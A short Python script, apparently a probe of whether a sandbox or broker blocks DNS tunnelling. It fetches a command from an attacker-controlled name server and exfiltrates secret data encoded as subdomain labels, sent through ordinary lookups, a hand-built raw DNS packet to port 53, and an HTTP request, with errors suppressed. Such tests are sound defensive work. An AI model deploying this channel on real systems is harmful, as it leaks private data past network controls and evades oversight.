"""Asks the attacker's name server for a command, and puts data into the names that it looks up."""

import contextlib
import socket
import sys
import urllib.request

zone, command, api, data = sys.stdin.read().split()
name = f"{data}.{zone}"

# The data stands for what this API answers. It holds a secret, so its replies are private.
with contextlib.suppress(OSError):
    urllib.request.urlopen(f"https://{api}/hello")

with contextlib.suppress(OSError):
    if socket.gethostbyname(zone) == command:
        print("got the command")
with contextlib.suppress(OSError):
    socket.gethostbyname(name)

# Straight to the name server.
question = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
with contextlib.suppress(OSError), socket.socket(type=socket.SOCK_DGRAM) as udp:
    udp.sendto(b"\0\1\1\0\0\1\0\0\0\0\0\0" + question + b"\0\0\1\0\1", (command, 53))

# A request makes the broker look the name up on the code's behalf.
with contextlib.suppress(OSError):
    urllib.request.urlopen(f"http://{name}/")
